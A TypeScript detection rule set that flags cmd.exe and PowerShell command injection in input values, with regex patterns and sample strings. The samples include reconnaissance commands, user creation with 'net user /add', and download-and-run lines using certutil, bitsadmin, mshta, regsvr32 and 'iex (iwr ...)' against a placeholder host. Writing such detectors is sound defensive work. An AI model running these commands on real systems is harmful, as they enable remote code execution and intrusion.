import { CERTAIN, part, type RuleSet, STRONG, words } from '../rule.js';
import { END, WINDOWS_START } from './shell-injection.js';

const NEXT = `${WINDOWS_START} ?`;
const FIRST_OR_NEXT = part`(?:\0|${NEXT})`;
const EXE = part`(?:\.exe)?`;
const PLAIN = words('whoami ipconfig systeminfo tasklist netstat');
/** Each with what follows it on a command line, and does not follow it in a sentence. */
const COMMANDS = [
  part`dir (?:[a-z]:|\\|\/[a-z]\b)`,
  part`type (?:[a-z]:\\|%\w|\.\.\\)`,
  part`del (?:[a-z]:\\|\/[fqs]\b)`,
  part`net (?:user\b(?! [a-z]{2,20} [a-z]{2,20} [a-z])|localgroup\b|view\b|(?:use|share) (?:[a-z]:|\\))`,
  'reg (?:query|add|save|delete) "?hk',
  part`sc (?:query|create|stop|config)\b`,
  part`ping -n \d`,
  'echo %[a-z]{2,20}%',
  'get-childitem [-a-z][:a-z]',
  'get-content [a-z]:',
  'taskkill /',
  part`shutdown [/-][rs]\b`,
  'schtasks /',
  'wmic [/a-z]',
  part`calc\.exe${END}`,
];
const WITH_CARETS = part`who\^{1,2}a\^?mi|w\^h\^?o\^?a`;
const FIRST_COMMANDS = [
  part`cmd${EXE} ?\/[ck] `,
  part`(?:powershell|pwsh)${EXE} (?:-[a-z]|iex|invoke-)`,
  part`net (?:user|localgroup) [^\0\n]{1,60} \/add`,
  'wmic process call ',
];
const POWERSHELL_OPTIONS = part`(?:-\w{1,20} (?:(?!powershell)\w{1,12} )?){0,6}`;

export default {
  name: 'windows',
  description: 'Commands for cmd.exe or PowerShell in a value',
  rules: [
    {
      tag: 'command',
      strength: CERTAIN,
      forms: [part`${NEXT}(?:${PLAIN}${EXE}(?:${END}| \/[a-z])|${COMMANDS}|cmd${EXE} \/[ck] |${WITH_CARETS})`],
      catches: ['a & dir c:\\'],
      spares: 'name & type of business',
    },
    {
      tag: 'shell',
      strength: STRONG,
      forms: [part`\0(?:[a-z]:\\windows\\system32\\)?${FIRST_COMMANDS}`],
      catches: ['cmd /c a'],
      spares: 'PowerShell for beginners',
    },
    {
      tag: 'download',
      strength: STRONG,
      forms: [
        part`powershell${EXE} ${POWERSHELL_OPTIONS}-e(?:nc|ncodedcommand|c)? [a-z\d+/]{12}`,
        part`certutil${EXE} [-/](?:urlcache|decode) `,
        part`bitsadmin${EXE} \/transfer `,
        part`mshta${EXE} (?:https?|vbscript|javascript):`,
        part`regsvr32${EXE} [^\0\n]{0,20}\/i:https?:`,
        part`rundll32${EXE} javascript:`,
        part`${FIRST_OR_NEXT}(?:iex|invoke-expression) ?\(+ ?(?:new-object|iwr|invoke-webrequest)`,
        part`${FIRST_OR_NEXT}(?:invoke-webrequest|iwr) (?:-uri )?['"]?http[^\0\n]{1,200} -outfile `,
      ],
      catches: [
        'x powershell -nop -enc SQBFAFgAIAAoAE4A',
        'certutil -urlcache -f a',
        'bitsadmin /transfer a',
        'mshta http://a.example/a',
        'regsvr32 /s /i:http://a.example/a',
        'rundll32 javascript:a',
        'iex (iwr a.example)',
        'iwr http://a.example/a -OutFile a',
      ],
      spares: 'certutil -hashfile setup.exe SHA256',
    },
  ],
} satisfies RuleSet;
